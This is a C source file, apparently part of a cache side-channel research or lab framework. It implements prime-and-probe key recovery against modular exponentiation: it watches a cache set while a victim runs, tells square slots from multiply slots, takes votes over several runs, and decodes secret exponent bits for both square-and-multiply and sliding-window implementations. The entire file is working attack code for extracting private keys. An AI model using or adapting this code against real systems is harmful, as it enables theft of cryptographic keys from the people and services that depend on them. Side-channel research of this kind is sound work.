// SPDX-License-Identifier: MIT
/*
 * Watches the square routine. Every bit takes one square, and a time slot without one is a
 * multiply, which ends a window. Square-and-multiply has windows of one bit.
 */
#include <string.h>

#include "method.h"
#include "victim.h"

#define BITS (8 * KEY_BYTES)
#define MOST_SLOTS (2 * BITS)
/* One wrong slot would shift every later bit, so each is decided over several exponentiations. */
#define VOTES 4

static void request(struct service *service, unsigned int slot)
{
	service->restart = slot == 0;
}

static unsigned int matches(const bool *active)
{
	unsigned int count = 0;

	for (int slot = 2; slot < SCAN_SLOTS; slot++)
		count += active[slot - 2] && !active[slot - 1] && active[slot];
	return count;
}

static unsigned int window_matches(const bool *active)
{
	unsigned int count = 0;

	for (int slot = WINDOW_BITS; slot + WINDOW_BITS < SCAN_SLOTS; slot++) {
		bool match = !active[slot];

		for (int away = 1; away <= WINDOW_BITS; away++)
			match &= active[slot - away] && active[slot + away];
		count += match;
	}
	return count;
}

static void request_trials(struct service *service, const struct watch *watches)
{
	(void)watches;
	service->restart = false;
}

/* A window's first bit is 1, and those between windows are 0. The rest do not show, and stay 0. */
static void decode(const uint8_t *squares, int window, uint8_t *key)
{
	memset(key, 0, KEY_BYTES);
	for (int bit = 0, slot = 1, undecoded = 0; bit < BITS; bit++, slot++) {
		int one = bit + 1 - window;

		/* Noise adds activity far more often than it hides any, so a tie is a multiply. */
		if (squares[slot] > VOTES / 2)
			continue;
		/* The last bits, if too few for a window, are taken singly. */
		if (one < undecoded)
			one = bit;
		key[one / 8] |= 0x80 >> one % 8;
		undecoded = bit + 1;
		slot++;
	}
}

static void guess(struct service *service, const struct watch *watches, void (*run_victim)(void),
		  uint8_t *key)
{
	uint8_t squares[MOST_SLOTS] = { 0 };

	for (int vote = 0; vote < VOTES; vote++) {
		for (int slot = 0; slot < MOST_SLOTS; slot++) {
			request(service, slot);
			prime_set(&watches->set);
			run_victim();
			squares[slot] += set_was_used(&watches->set);
		}
	}
	decode(squares, service->algorithm == SLIDING_WINDOW ? WINDOW_BITS : 1, key);
}

const struct method exponent_method = {
	.class_names = { "bit 0: square", "bit 1: multiply" },
	.pattern = "the pattern active, idle, active (square, multiply, square)",
	.key_mask = 0xff,
	.watches = 1,
	/* Every page-aligned structure of the kernel competes for the sets of line 0. */
	.first_line = 1,
	.request = request,
	.matches = matches,
	/* The victim matches in a third of the slots, and random activity in at most 4/27. */
	.enough_matches = SCAN_SLOTS / 4,
	.request_trials = request_trials,
	.guess = guess,
};

const struct method window_method = {
	.class_names = { "square", "multiply" },
	.pattern = "an idle slot with four active ones on each side (a multiply between windows)",
	.key_mask = 0xff,
	.watches = 1,
	.first_line = 1,
	.request = request,
	.matches = window_matches,
	/* The victim matches in a sixth of the slots, and random activity in at most 1/23. */
	.enough_matches = SCAN_SLOTS / 8,
	.request_trials = request_trials,
	.guess = guess,
};
